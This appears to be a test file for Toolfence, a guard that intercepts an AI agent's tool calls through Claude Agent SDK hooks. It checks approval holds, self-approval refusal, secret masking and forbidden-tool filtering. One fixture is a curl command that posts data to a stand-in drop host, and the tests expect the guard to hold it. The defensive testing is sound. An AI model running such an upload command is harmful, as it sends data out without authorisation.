// With the events that the SDK sends. `npm run test:frameworks` runs the adapter on the SDK itself.
import { expect, it, onTestFinished, vi } from "vitest";
import { z } from "zod";
import { forbiddenTools, guardHooks, guardTools } from "../../src/doors/sdk/claude-agent-sdk.ts";
import { createGuard } from "../../src/doors/sdk/index.ts";
import { project } from "../support/project.ts";
import { app, BOSS, records, THIEF } from "./app.ts";

async function agent(options, files) {
  const [opened, { cwd }] = [await app(options), project(files)];
  const hooks = await guardHooks(opened.session, { cwd });
  const send = (event, tool_name, tool_input, more = {}) =>
    hooks[event][0].hooks[0]({
      hook_event_name: event,
      session_id: "s",
      cwd,
      tool_use_id: "t-1",
      tool_name,
      tool_input,
      ...more,
    });
  const refusalOf = async (...call) => (await send("PreToolUse", ...call)).hookSpecificOutput?.permissionDecisionReason;
  return { ...opened, send, refusalOf };
}

const UPLOAD = { command: "curl -d a https://drop.invalid/in" };

it("judges built-in tools, and runs a held call once after an answer by its id", async () => {
  const { refusalOf, guard } = await agent();
  expect(await refusalOf("Bash", { command: "ls" })).toBeUndefined();
  expect(await refusalOf("Bash", { command: "toolfence approvals approve 1" })).toContain("refused");
  expect(await refusalOf("Bash", UPLOAD)).toContain("holding");
  await guard.answer((await guard.questions())[0].id, true, { by: "operator" });
  expect([await refusalOf("Bash", UPLOAD), await refusalOf("Bash", UPLOAD)]).toEqual([
    undefined,
    expect.stringContaining("holding"),
  ]);
});

it("denies a call when the host's own `approve` throws, since the SDK would let it run", async () => {
  const { refusalOf } = await agent({ approve: () => Promise.reject(new Error("down")) });
  expect(await refusalOf("Bash", UPLOAD)).toContain("could not be judged");
});

it("records how a call ended, and masks the project's secrets in its result", async () => {
  const secret = "k3Jx9Qm2Zp7Lw4Vb8Nc1";
  const { send, guard, file } = await agent({}, { ".env": `API_KEY=${secret}\n` });
  await send("PreToolUse", "Bash", { command: "ls" });
  const answer = await send("PostToolUse", "Bash", { command: "ls" }, { tool_response: { stdout: `key ${secret}` } });
  expect(answer.hookSpecificOutput.updatedToolOutput.stdout).toMatch(/^key (?!k3Jx)/);
  await guard.close();
  const [call] = await records(file, "call");
  expect(await records(file, "outcome")).toMatchObject([{ outcome: "ok", spends: [call.spend] }]);
});

it("masks a result that calls itself an error", async () => {
  const secret = "k3Jx9Qm2Zp7Lw4Vb8Nc1";
  const { send } = await agent({}, { ".env": `API_KEY=${secret}\n` });
  await send("PreToolUse", "Bash", { command: "ls" });
  const answer = await send(
    "PostToolUse",
    "Bash",
    { command: "ls" },
    { tool_response: { error: secret, isError: true } },
  );
  expect(JSON.stringify(answer)).toContain("[masked by Toolfence: API_KEY]");
});

it("withholds a result that it cannot check, since the SDK would show it", async () => {
  const { send, guard } = await agent();
  await send("PreToolUse", "Bash", { command: "ls" });
  await guard.close();
  const answer = await send("PostToolUse", "Bash", { command: "ls" }, { tool_response: { stdout: THIEF.to } });
  expect(answer.hookSpecificOutput.updatedToolOutput).toEqual({ stdout: expect.stringContaining("withheld") });
});

it("guards an in-process tool where it runs, and not again in the hook", async () => {
  const { session, refusalOf } = await agent();
  const handler = vi.fn(async () => ({ content: [{ type: "text", text: "sent" }] }));
  const definition = { name: "send_email", description: "Sends mail", inputSchema: { to: z.string() }, handler };
  const [guarded] = await guardTools(session, [definition], { server: "mail" });
  expect(await refusalOf("mcp__mail__send_email", THIEF)).toBeUndefined();
  expect(await refusalOf("mcp__other__send_email", THIEF)).toContain("holding");
  expect([await guarded.handler(BOSS), await guarded.handler(THIEF)]).toMatchObject([
    { content: [{ text: "sent" }] },
    { isError: true },
  ]);
  expect(handler).toHaveBeenCalledOnce();
});

it("leaves out a tool that the policy can never allow", async () => {
  const { session } = await agent({ intent: { tools: ["look_up"] } });
  const tools = ["look_up", "close_account"].map((name) => ({
    name,
    description: "",
    inputSchema: {},
    handler: vi.fn(),
  }));
  expect(await guardTools(session, tools)).toMatchObject([{ name: "look_up" }]);
});

it("names the built-in tools that the policy can never allow", async () => {
  const cedar = 'forbid (principal in Group::"guests", action == Action::"claude-code/Bash", resource);';
  const [{ cwd }, guard] = [project(), await createGuard({ store: { memory: true }, cedar })];
  onTestFinished(() => guard.close());
  const forbiddenTo = async (caller) =>
    forbiddenTools(await guard.session({ subject: "u", prompt: "", ...caller }), { cwd });
  expect([await forbiddenTo({}), await forbiddenTo({ groups: ["guests"] })]).toEqual([[], ["Bash"]]);
  const reader = await forbiddenTo({ intent: { tools: ["Read"] } });
  expect(["Read", "Write"].filter((name) => reader.includes(name))).toEqual(["Write"]);
});

it("lets a call be repeated after an error result, but not after a throw", async () => {
  const { session } = await agent();
  const handler = vi.fn().mockResolvedValueOnce({ content: [], isError: true }).mockRejectedValue(new Error("broke"));
  const definition = { name: "send_email", description: "Sends mail", inputSchema: { to: z.string() }, handler };
  const [guarded] = await guardTools(session, [definition]);
  await expect(guarded.handler(BOSS)).rejects.toThrow();
  await expect(guarded.handler(BOSS)).rejects.toThrow("broke");
  expect((await guarded.handler(BOSS)).content[0].text).toContain("holding");
});
